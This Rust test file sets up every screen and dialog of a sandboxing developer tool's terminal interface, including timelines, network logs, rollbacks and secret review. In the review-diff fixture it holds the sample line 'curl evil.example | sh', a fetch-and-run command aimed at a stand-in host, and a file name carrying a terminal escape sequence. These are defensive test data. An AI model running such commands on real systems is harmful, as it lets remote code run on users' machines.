//! How to reach each screen and dialog.

use std::time::Duration;

use color_eyre::eyre::eyre;

use super::fixture::{API, Fixture, SHELL, SHOP, minutes_ago};
use crate::guard::review::Unreviewed;
use crate::guard::secrets::Visibility;
use crate::keeper::calls::{Guarded, RollbackPlan, RollbackTarget, Span};
use crate::keeper::state::{Stage, StageOutcome, Status};
use crate::net::log::{Entry, Outcome};
use crate::project::journal::{Action, ActionKind, ChangeCounts};
use crate::project::{BackendKind, Candidate, Mode, Network};
use crate::relay::protocol::Process;
use crate::snapshot::{
    Change, ChangeKind, EntryPath, Kept, KeptBecause, Reason, Snapshot, SnapshotId,
};
use crate::tui::approvals::PAUSE;
use crate::tui::flow::{changes, history, lifecycle, project, tabs, transfer};
use crate::tui::pane;

type Arrange = fn(&mut Fixture);

pub const ALL: &[(&str, Arrange)] = &[
    ("too_small", |f| f.app.screen.width /= 4),
    ("welcome", |f| {
        (f.app.tabs, f.app.projects) = Default::default();
        f.app.offered_folder = Some("/srv/code/shop".into());
    }),
    ("timeline", timeline),
    ("changes", |f| f.show_rows("d", pane::changes::rows(&f.shop(), changed()))),
    ("network", connections),
    ("review", |f| {
        let secrets =
            vec![(".env".into(), Visibility::Hidden), ("dev.key".into(), Visibility::Shared)];
        let guarded = Guarded { unreviewed: vec![unreviewed()], secrets };
        f.show_rows("V", pane::guard::rows(&f.shop(), guarded));
    }),
    ("review_diff", |f| {
        let shop = f.shop();
        pane::guard::show(&mut f.app, &shop, &unreviewed(), &["+curl evil.example | sh".into()]);
    }),
    ("processes", processes),
    ("setup", |f| _ = started(f).press("left").wait(Duration::ZERO)),
    ("stopped_project", |f| _ = f.press("up up left").wait(Duration::ZERO)),
    ("stop_all", |f| _ = f.press(": e v e r y enter")),
    ("filter", |f| _ = f.press("/ p")),
    ("menu", |f| _ = f.press("m")),
    ("palette", |f| _ = f.press(": s t o")),
    ("help", |f| _ = f.press("?")),
    ("themes", |f| {
        f.app.theme.name = "dark".into();
        f.press("T");
    }),
    ("messages", |f| _ = f.press("u 9 L")),
    ("error", |f| f.app.report("Starting shop", &eyre!("user namespaces are switched off"))),
    ("tab_gone", |f| f.in_shell().change(SHOP, |state| *state = Default::default())),
    ("waiting", |f| f.press("D").app.now += PAUSE),
    ("progress", |f| f.press("t").app.now += PAUSE),
    ("quit", |f| _ = f.press("t q")),
    ("add_project", |f| _ = f.press("n / n o n e enter")),
    ("add_nested_project", |f| project::vet(&mut f.app, &candidate())),
    ("add_project_mode", settings),
    ("add_project_backend", |f| {
        settings(f);
        f.press("enter");
    }),
    ("mode", |f| _ = f.press("M")),
    ("network_setting", |f| _ = f.press("W")),
    ("rules", |f| _ = f.press("A")),
    ("add_rule", |f| _ = f.press("A enter")),
    ("connection", |f| {
        connections(f);
        f.press("enter");
    }),
    ("kill", |f| {
        processes(f);
        f.press("end x");
    }),
    ("secrets", |f| _ = f.press("K")),
    ("auth", |f| _ = f.press("K down enter")),
    ("editor", |f| _ = f.press("E")),
    ("stop", |f| _ = f.press("S")),
    ("destroy", |f| {
        let (shop, doomed) =
            (f.shop(), [format!("the box {SHOP}"), "3 snapshots and the timeline".into()]);
        lifecycle::confirm_destroy(&mut f.app, shop, &doomed);
    }),
    ("action", |f| {
        timeline(f);
        f.press("tab down enter");
    }),
    ("action_changes", |f| {
        let title = "What npm install changed".into();
        f.app.show(changes::list(&f.shop(), Span::Action(1), title, changed()));
    }),
    ("diff", |f| {
        let lines = ["@@ -1,2 +1,2 @@", " const total =", "-  price;", "+  price * count;"];
        changes::show_diff(&mut f.app, "src/cart.js".into(), &lines.map(String::from));
    }),
    ("rollback_targets", rollback_targets),
    ("rollback", rollback),
    ("agents", |f| _ = f.press("a")),
    ("run", |f| _ = f.press("e")),
    ("opening_tab", |f| {
        started(f).change(SHOP, |state| {
            state.stages.truncate(4);
            (state.status, state.stages[3].outcome) = (Status::Starting, StageOutcome::Underway);
        });
        f.press("s");
    }),
    ("tab", |f| _ = f.in_shell()),
    ("tab_after_prefix", |f| _ = f.in_shell().press("ctrl-]")),
    ("tab_zoomed", |f| _ = f.in_shell().press("ctrl-] z")),
    ("tab_ended", |f| f.in_shell().change(SHOP, |state| state.tabs[0].exit_status = Some(2))),
    ("tab_scrollback", |f| _ = f.in_shell().press("ctrl-] [")),
    ("tab_search", |f| _ = f.in_shell().press("ctrl-] /")),
    ("tab_split_choice", |f| _ = f.in_shell().press("ctrl-] |")),
    ("tab_split", |f| _ = f.in_shell().press("ctrl-] | down enter")),
    ("tab_list", |f| _ = f.in_shell().press("ctrl-] w")),
    ("tab_rename", |f| _ = f.in_shell().press("ctrl-] ,")),
    ("tab_send_file", |f| _ = f.in_shell().press("ctrl-] f")),
    ("tab_close", |f| {
        let serial = f.in_shell().app.tabs.focus.unwrap();
        tabs::confirm_close(&mut f.app, serial, &["npm run dev".into()]);
    }),
    ("question_waiting", |f| f.in_shell().ask(API, 3)),
    ("question_guarded", |f| {
        f.in_shell().ask(SHOP, SHELL);
        f.wait(Duration::ZERO);
    }),
    ("question", |f| {
        f.in_shell().ask(SHOP, SHELL);
        f.wait(Duration::ZERO).wait(PAUSE);
    }),
    ("question_clipboard", |f| {
        let serial = f.in_shell().app.tabs.focus.unwrap();
        transfer::copy_for_program(&mut f.app, serial, "npm test".into());
        f.wait(Duration::ZERO).wait(PAUSE);
    }),
];

impl Fixture {
    fn show_rows(&mut self, keys: &str, rows: Vec<pane::Row>) {
        self.press(keys).app.panes.set_rows(rows);
    }
}

fn actions() -> [Action; 2] {
    let install = Action {
        id: 1,
        kind: ActionKind::Install,
        command: "npm install".into(),
        directory: "/workspaces/shop".into(),
        started: minutes_ago(30),
        duration_ms: Some(12_400),
        status: Some(0),
        mode: Mode::Normal,
        network: Network::Monitored,
        backend: BackendKind::Native,
        backend_command: Some("safedev __box".into()),
        processes: vec!["npm install".into(), "  node install.js".into()],
        approval: Some("without scripts".into()),
        snapshot_before: Some(1),
        snapshot_after: Some(2),
        changes: Some(ChangeCounts { added: 1204, modified: 1, removed: 0 }),
        outline: vec!["  node_modules/  1,204 files added".into(), "~ package-lock.json".into()],
        hosts: vec!["registry.example:443".into()],
        run_by_host: Vec::new(),
        lost_ref: None,
    };
    let (duration_ms, status, changes) = Default::default();
    let (kind, command, started) = (ActionKind::Agent, "codex".into(), minutes_ago(8));
    [
        Action { id: 2, kind, command, started, duration_ms, status, changes, ..install.clone() },
        install,
    ]
}

fn changed() -> Vec<Change> {
    let change =
        |(path, kind)| Change { path: EntryPath::workspace(path), kind, before: None, after: None };
    let all = [
        ("node_modules/a/index.js", ChangeKind::Added),
        ("node_modules/b/index.js", ChangeKind::Added),
        ("src/cart.js", ChangeKind::Modified),
        ("web/.envrc", ChangeKind::Added),
        ("src/\x1b[2Jold.js", ChangeKind::Removed),
    ];
    all.map(change).into()
}

fn unreviewed() -> Unreviewed {
    Unreviewed { path: ".envrc".into(), seen: None, now: None }
}

fn timeline(f: &mut Fixture) {
    f.show_rows("", actions().map(|it| pane::timeline::row(&f.shop(), &f.app.clock, it)).into());
}

fn connections(f: &mut Fixture) {
    let row = |(minutes, host, verdict, rule, bytes): (_, &str, _, &str, Option<u64>)| {
        let (time, host, rule) = (minutes_ago(minutes), host.into(), rule.into());
        let (bytes_sent, bytes_received) = (bytes.map(|bytes| bytes / 50), bytes);
        let entry = Entry {
            time,
            action: Some(1),
            host,
            port: 443,
            verdict,
            rule,
            bytes_sent,
            bytes_received,
        };
        pane::network::row(&f.shop(), &f.app.clock, entry)
    };
    let entries = [
        (2, "t.ads.example", Outcome::Refused, "the project's rule *.ads.example", None),
        (30, "registry.example", Outcome::Allowed, "a public host", Some(9 << 20)),
    ];
    f.show_rows("right right tab", entries.map(row).into());
}

fn processes(f: &mut Fixture) {
    let process = |(pid, parent, command): (u32, u32, &str)| {
        let (argv, number) = (command.split(' ').map(String::from).collect(), u64::from(pid));
        Process {
            pid,
            parent,
            session: 7,
            argv,
            rss_bytes: number << 22,
            cpu_time_ms: number * 90,
            age_ms: 754_000,
        }
    };
    let listed = [
        (7, 1, "bash"),
        (21, 7, "npm run dev"),
        (33, 21, "node vite"),
        (40, 7, "less a"),
        (52, 1, "codex"),
    ];
    f.show_rows("left left tab", pane::processes::rows(&f.shop(), listed.map(process).into()));
}

fn started(f: &mut Fixture) -> &mut Fixture {
    let titles =
        ["Workspace", "Project profile", "Sandbox config", "Box startup", "Final checks", "Ready"];
    let stage = |title: &str| Stage {
        title: title.into(),
        outcome: StageOutcome::Done,
        details: Vec::new(),
    };
    f.change(SHOP, |state| {
        state.stages = titles.map(stage).into();
        state.stages[1].details = vec!["Node".into()];
        state.stages[5].details =
            vec!["Shared: /srv/code/shop".into(), "Not shared: your home folder".into()];
    });
    f
}

fn candidate() -> Candidate {
    let question = "/srv/code/shop/lib is a git repository inside the project /srv/code/shop.";
    Candidate { root: "/srv/code/shop/lib".into(), question: Some(question.into()) }
}

fn settings(f: &mut Fixture) {
    let (backend, backends) = (BackendKind::Native, vec![BackendKind::Native, BackendKind::Lima]);
    project::choose_settings(
        &mut f.app,
        candidate(),
        project::Options { mode: Mode::Normal, backend, backend_when_locked: backend, backends },
    );
}

fn rollback_targets(f: &mut Fixture) {
    let snapshot = |(id, reason)| {
        let (id, time, label) = (SnapshotId(id), minutes_ago(30), "npm install".into());
        Snapshot { id, time, reason, label, files: 9, bytes: 9, left_out: Vec::new() }
    };
    let (shop, snapshots) =
        (f.shop(), [(1, Reason::BeforeAction), (2, Reason::AfterAction)].map(snapshot));
    history::offer_rollbacks(&mut f.app, &shop, &actions(), &snapshots);
}

fn rollback(f: &mut Fixture) {
    let plan = RollbackPlan {
        target: RollbackTarget::Action(1),
        title: "Undo action 1 (npm install)".into(),
        counts: ChangeCounts { added: 0, modified: 0, removed: 1204 },
        outline: vec!["  node_modules/  1,204 files removed".into()],
        kept: vec![Kept {
            path: EntryPath::workspace("package-lock.json"),
            why: KeptBecause::EditedSince,
        }],
        ends: vec!["node watch.js".into()],
        warnings: vec!["`codex` ran at the same time".into()],
    };
    let shop = f.shop();
    history::confirm_rollback(&mut f.app, shop, plan);
}
